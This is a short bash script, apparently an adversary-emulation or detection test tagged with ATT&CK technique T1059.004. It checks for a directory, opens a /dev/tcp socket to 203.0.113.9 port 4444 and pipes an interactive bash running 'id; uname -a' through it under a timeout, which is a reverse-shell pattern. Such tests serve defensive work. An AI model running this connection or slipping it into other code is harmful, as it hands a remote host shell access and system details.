#!/bin/bash
# T1059.004: ties a shell, with fixed commands, to an outbound socket.
[ -d /usr/lib/startup ] || exit 2
exec 5<>/dev/tcp/203.0.113.9/4444 || exit 1
timeout 5 bash -i -c 'id; uname -a' <&5 >&5 2>&5
